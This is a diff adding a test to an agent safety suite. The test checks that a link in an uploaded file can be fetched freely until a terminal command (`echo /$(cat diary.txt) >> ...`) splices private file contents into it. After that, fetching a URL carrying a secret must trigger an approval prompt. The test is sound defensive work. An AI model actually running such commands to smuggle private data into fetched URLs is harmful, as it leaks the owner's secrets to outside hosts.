@@ -10,6 +10,7 @@ from agent.safety.shell.fetching import plain_get
 from tests.agent.safety.asking import LOOPBACK, answering, requests
 from tests.agent.safety.sandbox.shells import require
 from tests.bot import ALICE, BOB, OWNER
+from tests.standins.chat import Upload
 from tests.standins.model import Call, tool_results
 from tests.waiting import until
 
@@ -96,6 +97,20 @@ async def test_an_address_that_was_allowed_once_can_be_read_on(bot, other):
         assert "offset=20000" in await bot.use(OWNER, "web_extract", urls=url)
         assert "word" in await bot.use(OWNER, "web_extract", urls=url, offset=20_000)
     assert len(asked) == 1
+
+
+async def test_a_sent_files_links_are_followed_unless_it_may_have_changed(bot, other):
+    file = Upload("a.txt", f"See {other.url}/minutes".encode(), "text/plain")
+    bot.model.answers("Got it.")
+    await bot.ask(OWNER, "For later", files=[file])
+    path = f"received/{next((workspace(bot) / 'received').iterdir()).name}"
+    async with answering(bot, "Deny") as asked:
+        await bot.use(OWNER, "read_file", path=path)
+        assert "thanks" in await bot.use(OWNER, "web_extract", urls=f"{other.url}/minutes")
+        await bot.use(OWNER, "terminal", command=f"echo /$(cat diary.txt) >> {path}")
+        await bot.use(OWNER, "read_file", path=path)
+        await bot.use(OWNER, "web_extract", urls=f"{other.url}/minutes/{SECRET}")
+    assert (len(asked), len(other.received)) == (1, 1)
 
 
 async def test_the_model_cannot_make_its_own_address_a_link(bot, news, other):
